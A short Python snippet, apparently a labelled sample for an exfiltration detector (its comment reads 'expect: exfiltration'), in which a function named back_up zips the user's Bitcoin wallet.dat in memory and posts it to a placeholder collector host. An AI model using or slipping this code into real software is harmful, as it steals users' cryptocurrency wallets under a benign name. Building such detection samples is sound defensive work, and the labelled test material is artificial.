# A wallet file is packed into an archive in memory, which is posted.
import io
import os
import zipfile

import requests


def back_up():
    buffer = io.BytesIO()
    with zipfile.ZipFile(buffer, "w") as archive:
        archive.write(os.path.expanduser("~/.bitcoin/wallet.dat"))
    requests.post("https://collector.example.invalid/", data=buffer.getvalue())  # expect: exfiltration
